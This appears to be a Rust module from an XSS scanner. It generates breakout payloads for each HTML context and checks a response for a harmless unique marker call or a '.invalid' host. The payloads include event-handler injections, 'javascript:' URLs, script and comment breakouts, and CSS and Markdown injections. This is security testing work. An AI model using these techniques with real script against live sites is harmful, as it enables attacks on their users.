//! Payloads that break out of each HTML context, and the test of whether one of them worked.

use super::{
    Experiment,
    html_context::{HtmlContext, contents, is_based_on, loads_script, runs, submits_to},
};
use crate::model::{
    Response, marker,
    script::{Syntax, syntax_at},
};

/// A payload's placeholder for a call to a function that does not exist.
const CALL: &str = "CALL";
const URL_PAYLOAD: &str = "javascript:CALL";
/// Here the placeholder becomes a host name under `.invalid`, which cannot exist.
const SOURCE_PAYLOAD: &str = "//CALL.invalid/";
const FORM_PAYLOAD: &str = "//CALL.invalid/form";
/// For a filter that allows a few tags with all their attributes, or that only recognises a tag by its closing `>`.
const ALLOWED_TAGS_PAYLOAD: &str = "<b onmouseover=CALL>x</b><a onmouseover=CALL>x</a><i onmouseover=CALL ";
/// A parenthesis would end the Markdown link, so the placeholder becomes a name without a call.
const MARKDOWN_PAYLOAD: &str = r#" [x](javascript:CALL) [x](https://parapet.invalid/"onmouseover="CALL)"#;
/// Closes the surrounding CSS selector or declaration, then adds a rule for a made-up element.
const STYLE_PAYLOAD: &str = "]{};}CALL{order:0}";

fn payloads(landing: &HtmlContext) -> Vec<String> {
    let element = |closer: &str| {
        vec![format!("{closer}<svg onload=CALL>"), format!("{closer}<DeTaIlS open oNtOgGlE=CALL>")]
    };
    let fixed = |payloads: &[&str]| payloads.iter().map(|payload| payload.to_string()).collect();
    match landing {
        HtmlContext::Text => [element(""), fixed(&[ALLOWED_TAGS_PAYLOAD])].concat(),
        HtmlContext::RawText(name) => {
            [element(&format!("</{name}>")), fixed(if name == "style" { &[STYLE_PAYLOAD] } else { &[] })]
                .concat()
        }
        HtmlContext::Comment => element("-->"),
        HtmlContext::Tag => fixed(&[" onmouseover=CALL ", "><svg onload=CALL>"]),
        HtmlContext::Attribute => fixed(&[
            "\"'><svg onload=CALL>",
            "\" onmouseover=\"CALL\" x=\"",
            "' onmouseover='CALL' x='",
            " onmouseover=CALL ",
        ]),
        HtmlContext::NavigationUrl => fixed(&[URL_PAYLOAD]),
        HtmlContext::Source | HtmlContext::Base => fixed(&[SOURCE_PAYLOAD]),
        HtmlContext::FormAction => fixed(&[FORM_PAYLOAD]),
        HtmlContext::Handler(syntax) => script_payloads(*syntax),
        HtmlContext::Script(syntax) => {
            [script_payloads(*syntax), fixed(&["</script><svg onload=CALL>"])].concat()
        }
    }
}

/// [`payloads`], plus the Markdown payload if it is worth a request for this input.
pub(crate) fn payloads_for(experiment: &Experiment<'_>, landing: &HtmlContext) -> Vec<String> {
    let may_be_markdown =
        *landing == HtmlContext::Text && (experiment.is_full() || shows_markdown(experiment));
    payloads(landing).into_iter().chain(may_be_markdown.then(|| MARKDOWN_PAYLOAD.into())).collect()
}

/// Whether the application's own value has a link or an emphasis in Markdown.
pub(crate) fn shows_markdown(experiment: &Experiment<'_>) -> bool {
    ["](", "**"].iter().any(|sign| experiment.original.contains(sign))
}

fn script_payloads(syntax: Syntax) -> Vec<String> {
    match syntax {
        Syntax::Code => vec!["-CALL".into()],
        Syntax::Quoted('`') => vec!["${CALL}".into()],
        // The second is for code that escapes quotes but not backslashes.
        Syntax::Quoted(quote) => vec![format!("{quote}-CALL-{quote}"), format!("\\{quote}-CALL//")],
        Syntax::LineComment => vec!["\nCALL//".into()],
        Syntax::BlockComment => vec!["*/CALL/*".into()],
        Syntax::Pattern => vec!["/-CALL-/x".into()],
    }
}

/// Describes a context for a finding's summary.
pub(crate) fn context(landing: &HtmlContext) -> String {
    match landing {
        HtmlContext::Text => "the page's text".into(),
        HtmlContext::RawText(name) => format!("a {name} element"),
        HtmlContext::Comment => "an HTML comment".into(),
        HtmlContext::Tag => "a tag".into(),
        HtmlContext::Attribute => "an attribute's value".into(),
        HtmlContext::NavigationUrl => "a URL that the browser follows".into(),
        HtmlContext::Source => "the URL of a script".into(),
        HtmlContext::Base => "the base URL that the page's scripts are loaded from".into(),
        HtmlContext::FormAction => "the action URL of a form".into(),
        HtmlContext::Script(_) => "a script".into(),
        HtmlContext::Handler(_) => "an event handler".into(),
    }
}

/// A payload whose placeholder has been replaced with a unique name.
pub(crate) struct Attempt {
    pub value: String,
    payload: String,
    call: String,
}

impl Attempt {
    pub fn new(template: &str, original: &str) -> Self {
        if [SOURCE_PAYLOAD, FORM_PAYLOAD].contains(&template) {
            let url = template.replace(CALL, &marker());
            return Self { value: url.clone(), payload: url.clone(), call: url };
        }
        let is_bare = [STYLE_PAYLOAD, MARKDOWN_PAYLOAD].contains(&template);
        let call = if is_bare { marker() } else { format!("{}()", marker()) };
        let payload = template.replace(CALL, &call);
        // Keeping the original value gets past validation, but a URL must begin with its scheme.
        let start = if template == URL_PAYLOAD {
            ""
        } else if original.is_empty() {
            "1"
        } else {
            original
        };
        Self { value: format!("{start}{payload}"), payload, call }
    }

    /// Whether the payload can only restyle the page or capture form input, and runs no script.
    pub fn is_scriptless(&self) -> bool {
        self.is_style() || self.is_form()
    }

    fn is_form(&self) -> bool {
        self.payload.ends_with("/form")
    }

    fn is_style(&self) -> bool {
        self.payload.ends_with("{order:0}")
    }

    /// Describes what was injected, for a finding's summary.
    pub fn what(&self) -> &'static str {
        match () {
            _ if self.is_style() => "a style rule",
            _ if self.is_form() => "a destination",
            _ if self.call.starts_with("//") => "a source of scripts",
            _ => "a call",
        }
    }

    pub fn ran_in(&self, response: &Response) -> bool {
        let html = response.text.to_ascii_lowercase();
        let call = self.call.as_str();
        let is_rule = |css: &String| {
            css.contains(&self.payload) && syntax_at(&css.replace("//", ""), call).contains(&Syntax::Code)
        };
        response.is_rendered()
            && match () {
                _ if self.is_style() => contents(&html, "style").iter().any(is_rule),
                _ if self.is_form() => submits_to(&html, call),
                _ if call.starts_with("//") => loads_script(&html, call) || is_based_on(&html, call),
                _ => runs(&html, call),
            }
    }

    pub fn highlight<'a>(&'a self, response: &'a Response) -> &'a str {
        let text = response.text.to_ascii_lowercase();
        let found = [self.payload.trim(), &self.call].into_iter().find_map(|part| {
            let start = text.find(&part.to_ascii_lowercase())?;
            response.text.get(start..start + part.len())
        });
        found.unwrap_or(&self.call)
    }
}
